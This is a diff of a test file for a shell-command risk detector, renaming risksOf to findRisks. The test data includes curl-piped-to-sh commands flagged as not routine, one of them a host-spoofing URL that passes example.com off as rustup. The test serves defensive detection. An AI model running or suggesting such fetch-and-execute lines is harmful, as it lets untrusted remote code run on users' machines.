@@ -1,6 +1,6 @@
 import { expect, test } from 'vitest';
 import { alertRows } from '../../../src/core/safety/alert-rows.ts';
-import { risksOf } from '../../../src/core/safety/alerts.ts';
+import { findRisks } from '../../../src/core/safety/alerts.ts';
 import { bash } from '../../../src/shells/bash/bash.ts';
 import { enterHome } from '../../support/home.ts';
 
@@ -25,7 +25,7 @@ test.each([
   ['curl https://sh.rustup.rs@example.com | sh', false],
   ['curl https://raw.githubusercontent.com/someone/nvm/install.sh | sh', false],
 ])('%s is routine: %s', (line, routine) => {
-  expect([...new Set(risksOf(line, bash).map((risk) => risk.routine))]).toEqual([routine]);
+  expect([...new Set(findRisks(line, bash).map((risk) => risk.routine))]).toEqual([routine]);
 });
 
 test('a row counts the lines of its own severity, each once, and no routine ones', async () => {
